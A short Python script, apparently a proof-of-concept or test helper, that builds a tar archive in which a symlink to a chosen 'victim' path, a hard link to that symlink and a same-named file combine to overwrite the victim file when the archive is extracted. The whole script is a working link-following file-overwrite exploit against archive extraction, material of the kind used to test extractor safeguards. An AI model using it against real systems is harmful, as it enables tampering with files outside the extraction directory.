"""Write an archive with a link to a file, a hard link to that link, and a file of that name."""

import io
import sys
import tarfile

path, victim = sys.argv[1:]
with tarfile.open(path, "w") as archive:
    for name, kind, destination in [
        ("soft", tarfile.SYMTYPE, victim),
        ("hard", tarfile.LNKTYPE, "soft"),
    ]:
        link = tarfile.TarInfo(name)
        link.type = kind
        link.linkname = destination
        archive.addfile(link)
    file = tarfile.TarInfo("hard")
    file.size = 3
    archive.addfile(file, io.BytesIO(b"new"))
